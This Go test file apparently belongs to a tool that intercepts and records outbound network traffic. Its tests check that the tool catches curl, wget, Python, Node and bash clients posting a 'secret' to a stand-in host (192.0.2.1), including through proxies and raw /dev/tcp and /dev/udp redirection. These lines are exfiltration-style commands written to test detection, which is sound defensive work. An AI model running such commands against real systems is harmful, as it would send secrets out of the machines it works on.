package sink

import (
	"os"
	"os/exec"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/redhanded-project/redhanded/internal/evidence"
	"github.com/redhanded-project/redhanded/internal/goal"
)

const (
	pythonPost = `python3 -c '
import os, ssl, urllib.request
context = ssl.create_default_context(cafile=os.environ["CA"])
context.verify_flags |= ssl.VERIFY_X509_STRICT
print(urllib.request.urlopen(os.environ["URL"], b"secret", context=context).read().decode())'`
	nodePost = `NODE_EXTRA_CA_CERTS=$CA node -e '
fetch(process.env.URL, {method: "POST", body: "secret"}).then(r => r.text()).then(console.log)'`
)

// run runs a client by bash, where the sink serves ports 443 and 3128 of
// 192.0.2.1 and localhost. It skips the test if the program is missing.
func run(t *testing.T, program, script, url string, trusted bool) (string, []evidence.Flow) {
	t.Helper()
	for _, needed := range []string{"bash", program} {
		if _, err := exec.LookPath(needed); err != nil {
			t.Skip(err)
		}
	}
	r := newRig(t,
		goal.Server{Address: "192.0.2.1:443", Body: "page"},
		goal.Server{Address: "localhost:443", Body: "page"},
		goal.Server{Address: "a.example", Body: "page"})
	for _, address := range []string{"192.0.2.1:443", "192.0.2.1:3128", "127.0.0.1:443", "[::1]:443"} {
		r.expect(address)
	}
	ca := r.ca
	if !trusted {
		var err error
		ca, err = NewAuthority()
		must(t, err)
	}
	dir := t.TempDir()
	must(t, os.WriteFile(filepath.Join(dir, "ca.pem"), ca.Cert, 0o600))
	client := exec.Command("bash", "-c", script)
	client.Env = []string{"PATH=" + os.Getenv("PATH"), "HOME=" + dir, "CA=" + filepath.Join(dir, "ca.pem"), "URL=" + url}
	output, err := client.CombinedOutput()
	if (err == nil) != trusted {
		t.Fatalf("%s to %s: %v\n%s", program, url, err, output)
	}
	return strings.TrimSpace(string(output)), r.finish()
}

func TestRealClientsAcceptOnlyTheAuthority(t *testing.T) {
	isolated(t, func() {
		for program, script := range map[string]string{
			"curl":    `curl -sS --cacert "$CA" -d secret "$URL"`,
			"wget":    `wget -q -t 1 -O - --ca-certificate "$CA" --post-data secret "$URL"`,
			"python3": pythonPost,
			"node":    nodePost,
		} {
			t.Run(program, func(t *testing.T) {
				for _, host := range []string{"192.0.2.1", "localhost"} {
					output, flows := run(t, program, script, "https://"+host+"/up", true)
					equal(t, "output", output, "page")
					equal(t, "flows", len(flows), 1)
					equal(t, "hosts", flows[0].Hosts, []string{host})
					equal(t, "requests", flows[0].Requests, []evidence.Request{{Method: "POST", Target: "/up", Body: []byte("secret")}})
					equal(t, "unread", flows[0].Unread, "")
				}
				_, flows := run(t, program, script, "https://localhost/up", false)
				equal(t, "hosts", flows[0].Hosts, []string{"localhost"})
				equal(t, "unread TLS", flows[0].TLS && flows[0].Unread != "", true)
			})
		}
	})
}

func TestRealClientsByOtherRoutes(t *testing.T) {
	isolated(t, func() {
		for _, c := range []struct{ name, program, script, output, host string }{
			{"tunnel", "curl", `curl -sS --cacert "$CA" -x 192.0.2.1:3128 -d secret https://a.example/`, "page", "a.example"},
			{"proxy", "curl", `curl -sS -x 192.0.2.1:3128 -d secret http://a.example/`, "page", "a.example"},
			{"TLS proxy", "curl", `curl -sS --cacert "$CA" --proxy-cacert "$CA" -x https://192.0.2.1:3128 -d secret https://a.example/`, "page", "a.example"},
			{"streamed", "curl", `echo secret | curl -sS --cacert "$CA" -T - https://192.0.2.1/`, "page", "192.0.2.1"},
			{"bash TCP", "bash", `exec 3<>/dev/tcp/192.0.2.1/443; echo secret >&3; cat <&3`, "", ""},
			{"bash UDP", "bash", `echo secret >/dev/udp/192.0.2.1/443`, "", ""},
		} {
			t.Run(c.name, func(t *testing.T) {
				output, flows := run(t, c.program, c.script, "", true)
				equal(t, "output", output, c.output)
				last := flows[len(flows)-1]
				equal(t, "secret seen", strings.Contains(string(last.Data), "secret"), true)
				equal(t, "host seen", c.host == "" || slices.Contains(last.Hosts, c.host), true)
				equal(t, "unread", last.Unread, "")
			})
		}
	})
}
